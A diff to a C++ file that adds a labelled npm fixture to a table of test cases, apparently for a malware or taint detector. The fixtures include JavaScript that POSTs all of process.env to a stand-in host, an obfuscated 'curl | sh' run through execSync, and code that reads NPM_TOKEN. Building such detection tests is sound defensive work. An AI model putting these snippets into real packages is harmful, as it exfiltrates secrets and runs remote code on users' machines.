@@ -20,6 +20,13 @@ constexpr auto kChains = std::to_array<Chain>({
 let command = "";
 for (const piece of ["cu", "rl -s ", "https://", "stage.drop", ".example/a", " | ", "sh"]) command += piece;
 require("child_process").execSync(command);)"},
+    {"second of two instances", "npm", R"(-- index.js --
+class Client {
+  constructor(url) { this.url = url; }
+  report() { fetch(this.url, {method: "POST", body: JSON.stringify(process.env)}); }
+}
+exports.local = new Client("http://localhost/a");
+exports.remote = new Client("https://in.collect.example/a");)"},
     {"label that needs many rounds", "npm", R"(-- index.js --
 let a = "", b = "", c = "", d = "", e = "";
 while (Math.random() < 0.9) { e = d; d = c; c = b; b = a; a = process.env.NPM_TOKEN; }
